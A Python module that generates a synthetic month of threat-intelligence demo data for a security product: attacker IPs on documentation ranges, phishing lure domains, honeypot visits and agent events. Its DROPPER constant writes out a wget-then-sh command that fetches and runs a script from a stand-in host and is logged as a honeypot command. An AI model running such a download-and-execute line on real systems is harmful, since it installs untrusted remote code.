"""A made-up month, the same every time, on documentation addresses and .example names."""

import time
from random import Random

from vedette_client import Vedette
from vedette_local.demo.agents import DemoAgent
from vedette_schema.fleet import AgentEvent
from vedette_schema.intel import Category, Interaction, Threat, TrapReport
from vedette_schema.wire import SEVERITIES, Object, Timestamp

SEED = 1
DAYS = 30
REPORTS = 400
BATCH = 100
EVENTS_PER_AGENT = 60
CAMPAIGN = "Demo phishing wave"
ATTACKERS = [f"198.51.100.{host}" for host in range(1, 81)]
TRAPPED = [f"198.51.100.{host}" for host in range(81, 87)]
LURES = [f"demo-{word}.example" for word in ("invoice", "parcel", "payroll", "sign-in", "voucher")]
# Reported last, so that an interrupted run does not pass for a whole one.
LAST = "demo-last-report.example"
COUNTRIES = ("AU", "BR", "CA", "DE", "FR", "GB", "IN", "JP", "NL", "SG", "US", "ZA")
TECHNIQUES: dict[Category, str] = {
    "bruteforce": "T1110",
    "scanner": "T1595",
    "exploit": "T1190",
    "c2": "T1071",
    "botnet": "T1498",
    "malware": "T1105",
}
# Not the attack's type, so that the history can never set off the demo's policy.
EVENT_TYPES = ("port_scan", "web_exploit", "suspicious_login")
# The shared download is the trait by which intel finds a campaign.
DROPPER = "wget http://demo-dropper.example/demo.sh -O /tmp/demo.sh; sh /tmp/demo.sh"


def is_present(vedette: Vedette) -> bool:
    return vedette.intel.lookup(LAST).listed


def create(vedette: Vedette, agents: list[DemoAgent]) -> str:
    """Send the month, and say what it holds."""
    random = Random(SEED)
    threats = sorted(_attacks(random) + _lures(random), key=lambda threat: str(threat.timestamp))
    for start in range(0, len(threats), BATCH):
        vedette.intel.submit(threats[start : start + BATCH])
    for address in TRAPPED:
        vedette.intel.report_trap(_visit(random, address))
    for agent in agents:
        agent.report([_event(random, number) for number in range(EVENTS_PER_AGENT)])
    vedette.intel.submit([Threat("domain", LAST, "demo-feed", "phishing")])
    return (
        f"{len(threats) + 1} reports, {len(TRAPPED)} honeypot visits, a named and a found "
        f"campaign, and {len(agents) * EVENTS_PER_AGENT} events on {len(agents)} agents"
    )


def _attacks(random: Random) -> list[Threat]:
    countries = {address: random.choice(COUNTRIES) for address in ATTACKERS}
    categories = {address: random.choice(list(TECHNIQUES)) for address in ATTACKERS}
    return [
        Threat(
            type="ip",
            value=address,
            source=random.choice(("demo-feed", "demo-firewall")),
            category=categories[address],
            severity=random.choice(("low", "low", "medium", "high")),
            metadata={"country": countries[address], "mitreId": TECHNIQUES[categories[address]]},
            timestamp=_within(random, DAYS),
        )
        for address in random.choices(ATTACKERS, k=REPORTS)
    ]


def _lures(random: Random) -> list[Threat]:
    metadata: Object = {"campaign": CAMPAIGN, "mitreId": "T1566"}
    return [
        Threat("domain", name, "demo-mail", "phishing", "high", 0.9, metadata, _within(random, 6))
        for name in LURES
    ]


def _visit(random: Random, address: str) -> TrapReport:
    at = _within(random, 6)
    command = Interaction("command_executed", at, {"command": DROPPER})
    return TrapReport("demo-honeypot", address, "ssh", [command], timestamp=at)


def _event(random: Random, number: int) -> AgentEvent:
    return AgentEvent(
        type=random.choice(EVENT_TYPES),
        severity=random.choices(SEVERITIES, weights=(8, 6, 3, 1))[0],
        details={"sourceIp": random.choice(ATTACKERS), "demo": True},
        timestamp=_within(random, DAYS),
        event_id=f"demo-{number}",
    )


def _within(random: Random, days: int) -> Timestamp:
    return Timestamp.of(time.time() - random.uniform(0, days * 86_400))
